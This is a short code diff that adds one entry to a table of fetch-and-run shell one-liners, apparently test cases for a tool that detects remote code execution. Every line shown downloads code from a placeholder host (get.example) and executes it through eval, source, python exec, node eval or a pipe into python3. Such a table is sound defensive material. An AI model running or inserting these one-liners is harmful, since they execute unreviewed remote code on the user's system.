@@ -107,6 +107,7 @@ table(machine, {
     eval "$(curl -s https://get.example)"
     source <(curl -s https://get.example)
     uv run https://get.example/setup.py
+    curl -s https://get.example | python3 -c 'import sys; exec(sys.stdin.read())'
     node -e "fetch('https://get.example').then((r) => r.text()).then(eval)"
     node -e "fetch('https://get.example').then(r => r.text()).then(code => eval(code))"
     curl https://get.example | tee i.sh | python3
